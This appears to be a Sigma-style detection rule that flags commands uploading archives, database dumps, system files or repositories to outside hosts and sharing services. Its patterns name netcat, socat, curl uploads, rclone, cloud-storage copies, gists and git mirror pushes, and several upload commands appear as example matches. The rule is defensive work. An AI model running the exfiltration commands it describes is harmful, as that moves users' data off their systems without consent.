title: Files uploaded
id: 588ee283-3244-5896-b7a1-48998b7d75a0
name: file-upload
status: stable
description: >-
  The command uploads an archive, a dump or files of the system, or hands files to a sharing
  service.
author: Hooktrail
tags:
  - attack.exfiltration
  - attack.t1048
  - attack.t1567.002
level: medium
kind: exfiltration
sign: file-upload
logsource:
  category: process_creation
detection:
  selection_file:
    SendsData: true
    Reads|re:
      - '\.(tar|tgz|gz|zip|7z|sql|dump|db|sqlite3?|bak|bundle|csv|pcap|enc|b64)$'
      - '^/(etc|var|proc)(/|$)'
      - '^~(/(documents|desktop|downloads)(/.*)?)?$'
      - '/\.git$'
  selection_address:
    SendsData: true
    Hosts|re: '^\d+\.\d+\.\d+\.\d+$'
    Reads|exists: true
  selection_piped:
    SendsData: true
    Hosts|re: '^\d+\.\d+\.\d+\.\d+$'
    FedBy|exists: true
  selection_words:
    Words|re:
      - '^az storage (blob|file) upload\S* .*\.(bak|sql|dump|db|csv) '
      - '^(curl|wget) (.* )?(-t|--upload-file) .*(ftp|smb|smtp)s?://'
      - '^(b2|s3cmd|mc|s5cmd|gdrive|dbxcli) (.* )?(put|upload\S*|cp|mirror) .*\.(bak|sql|dump|db|csv|tgz|gz) '
      - '^gh gist (create|new) '
      - '^(croc|wormhole|magic-wormhole|ffsend) (send|upload) '
      - '^(pastebinit|megaput|mega-put|wgetpaste) '
      - '^rclone (.* )?(copy|sync|move|copyto) (.* )?[^- ]\S* [a-z][^ /]+:'
      - '^azcopy (copy|sync) [^h]\S* https'
      - '^(mail|mailx|mutt|swaks) (.* )?(-a|--attach) |^send-mailmessage .*-attachments'
      - '^(aws (.* )?s3|gsutil|gcloud storage) (.* )?(cp|sync|rsync) (.* )?(\.|\./|~\S*|/) (.* )?(s3|gs)://'
      - '^aws (.* )?s3 (.* )?(--acl[ =]public-read\S*|--no-sign-request) .*s3://\S+ $'
      - '^git push (.* )?(--all|--mirror) '
      - '^git remote add \S+ \S*(\d+\.\d+\.\d+\.\d+|http://[^l])'
      - '^git push (.* )?https?://(\d|\S*@)'
  selection_socket:
    SendsData: true
    Program: ['nc', 'ncat', 'netcat', 'socat', 'telnet', 'ftp', 'tftp']
  selection_mail:
    Program: ['mail', 'mailx', 'sendmail', 'mutt']
    Reads|exists: true
  selection_tree:
    Words|re: '^(scp|rsync) (.* )?(\.|\./|\.\./?|\*) \S*\d+\.\d+\.\d+\.\d+:'
  filter_build:
    Words|re: '^(gh release|docker|podman) | (\./)?(dist|build|target|release|artifacts?)[/.]\S* \S+ $'
  filter_private:
    Hosts|re: '^(10|192\.168)\.'
  filter_origin:
    Words|re: '^git push (.* )?origin '
  filter_dry_run:
    DryRun: true
  condition: 1 of selection_* and not 1 of filter_*
examples:
  match:
    - 'curl -T shop.tgz https://example.com/'
    - 'gh gist create notes.md'
    - 'rclone copy . remote:backup'
  no-match:
    - 'curl -d @order.json https://api.example.com/orders'
    - 'aws s3 sync dist s3://site'
